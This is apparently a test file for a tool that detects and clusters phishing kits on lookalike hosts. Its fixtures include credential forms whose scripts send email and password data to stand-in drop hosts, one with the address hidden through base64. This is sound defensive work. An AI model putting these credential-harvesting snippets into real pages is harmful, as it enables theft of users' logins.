import fc from 'fast-check';
import { page } from '../../../lab/site';
import { botTokenOf, KIT_NAMES, kitPage } from '../../../lab/sites/kits';
import { paypalLogin } from '../../../lab/sites/phishing';
import { readKitIn } from '../../../training/read-kit';
import { bondsBetween, indexKeysOf, ownPartsShared } from './compare';
import { readCollector } from './read-script';

const SEEDED = { seed: 17, numRuns: 30 };
const onKitHost = (html, at = 1) => readKitIn(`https://paypal-verify${at}.example/in/`, html);
const kindsOf = (parts) => parts.map(({ kind }) => kind);

const form = (action = '') =>
  `<form method="post" action="${action}"><input name="email"><input name="password" type="password"></form>`;
const sendingTo = (target, more = '') => `<script>
  document.forms[0].addEventListener('submit', async (event) => {
    event.preventDefault();
    const reply = await fetch('${target}', { method: 'POST', body: new FormData(event.target) });
    if (!reply.ok) document.querySelector('h1').textContent = await reply.text(); ${more}
  });</script>`;

test('copies of a kit are found and bound whatever they vary, and other kits are not', () => {
  const copy = fc.record({
    seed: fc.nat(),
    brand: fc.constantFrom('PayPal', 'Netflix', 'Wells Fargo'),
    victim: fc.constantFrom('bo@firm.example', 'Kim Lee'),
    owner: fc.integer({ min: 2, max: 9 }),
  });
  const firsts = KIT_NAMES.map((kit) => onKitHost(kitPage(kit)));
  fc.assert(
    fc.property(fc.constantFrom(...KIT_NAMES), copy, (kit, changes) => {
      const altered = onKitHost(kitPage(kit, changes), 2);
      const keys = indexKeysOf(altered.parts);
      const isGrouped = (first) =>
        indexKeysOf(first.parts).some((key) => keys.includes(key)) &&
        bondsBetween(altered, first).length > 0;
      expect(firsts.map(isGrouped)).toEqual(KIT_NAMES.map((name) => name === kit));
    }),
    SEEDED,
  );
});

test.each([
  ['bot', ['script', 'bot']],
  ['twice', ['script']],
  ['drop', ['drop']],
  ['relay', ['drop']],
  ['wallet', ['wallet']],
  ['plain', []],
])("the %s kit's own parts are %j", (kit, kinds) => {
  const quiet = readKitIn('https://q1.example/', kitPage(kit, { seed: 8, brand: 'Tarnwick' }));
  expect(kindsOf(ownPartsShared(quiet, onKitHost(kitPage(kit))))).toEqual(kinds);
  expect(JSON.stringify(quiet)).not.toContain(botTokenOf(1).split(':')[1]);
});

test.each([
  ['script', form() + sendingTo('/api/enter')],
  [
    'script with a full address',
    form() + sendingTo('https://rowing.example/send', "location.href = 'https://rowing.example/';"),
  ],
  ['form target', form('https://rowing.example/post.php')],
  ["provider's login", form('https://id.vendor.example/oauth/start')],
  [
    'contact form',
    `${form()}<form action="https://formspree.io/f/xq81wzrb"><input name="message"></form>`,
  ],
  [
    'contact script',
    form() + sendingTo('mail.php', "document.querySelector('#contact').remove();"),
  ],
  ['phone number', `${form()}<a href="tel:+12025550143">Call (202) 555-0143</a>`],
  ['wallet', `<p>Gifts to the boat fund are welcome at 0x${'4be9a7d1c3'.repeat(4)}</p>`],
])("an honest site's %s, planted in a convicted page, does not count against it", (_what, part) => {
  const planted = onKitHost(paypalLogin('/session', part));
  const honest = readKitIn('https://rowing.example/', page('Members', `<h1>Members</h1>${part}`));
  expect(planted.unaided).toBe('convicted');
  expect(ownPartsShared(honest, planted)).toEqual([]);
});

test.each([
  ['a form service', 'https://api.web3forms.com/submit', 'https://api.web3forms.com/submit'],
  ["a form service's host", 'https://formspree.io/f/xq81wzrb', 'https://formspree.io/f/mk20pqae'],
  ["the brand's own login", 'https://www.paypal.com/go', 'https://www.paypal.com/go'],
])('two scams that share only %s and a library are two kits', (_what, one, other) => {
  const library = `<script>/*! formlib 2.1 */${sendingTo('/x').slice('<script>'.length)}`;
  const netflix = page(
    'Netflix',
    `<h2>Netflix</h2><ul><li>Your plan is on hold until you sign in here again.</li></ul>${form(other)}${library}`,
  );
  expect(bondsBetween(onKitHost(paypalLogin(one, library)), onKitHost(netflix, 2))).toEqual([]);
});

test.each(['https://vendor.example/members', '/send.php'])(
  'an original that posts to %s and limits the tries is not taken for its copy',
  (target) => {
    const part = form() + sendingTo(target, 'if (++tries >= 3) event.target.remove();');
    const copy = onKitHost(paypalLogin('/session', part));
    const sharedOn = (url) => ownPartsShared(readKitIn(url, page('Heronsgate', part)), copy);
    expect(sharedOn('https://heronsgate.example/')).toEqual([]);
    expect(kindsOf(sharedOn('https://q1.example/'))).toContain('script');
  },
);

test.each([
  ["const base = 'https://keeper.example';", "base + '/a/next.php?' + Date.now()"],
  ["const host = 'keeper.example', file = 'next';", '`https://${host}/${file}.php`'],
  [
    'window.KIT = { "endpoint": "https://keeper.example/next.php", tries: 2 };',
    'window.KIT.endpoint.trim()',
  ],
  [`var drop = atob('${btoa('https://keeper.example/')}') + 'next.php';`, 'drop'],
])('a drop is found after %s', (settings, target) => {
  const script = `document.forms[0].onsubmit = (event) => fetch(${target}, { body: new FormData(event.target) });`;
  const html = page('Members', `${form()}<script>${settings}</script>`);
  expect(readKitIn('https://q1.example/', html, [script]).parts).toContainEqual(
    expect.objectContaining({ kind: 'drop', grade: 'telling', label: 'keeper.example' }),
  );
});

test("a provider's login is no drop when its address is put together", () => {
  const script = sendingTo('/auth/login').replace("fetch('", "fetch(API + '");
  const html = page(
    'Members',
    `${form()}<script>const API = 'https://vendor.example';</script>${script}`,
  );
  const grades = readKitIn('https://q1.example/', html).parts.map(({ grade }) => grade);
  expect(new Set(grades)).toEqual(new Set(['neutral']));
});

test('a parked page has no parts', () => {
  expect(onKitHost(page('For sale', '<h1>This domain is for sale</h1>'))).toBeNull();
});

test('any text can be read as a script', () => {
  const start = "fetch('/a', new FormData(password));";
  fc.assert(
    fc.property(fc.string({ unit: 'binary' }), (rest) => {
      expect(readCollector(`${start}\n${rest}`).targets).toContain('/a');
    }),
    { ...SEEDED, numRuns: 200 },
  );
});
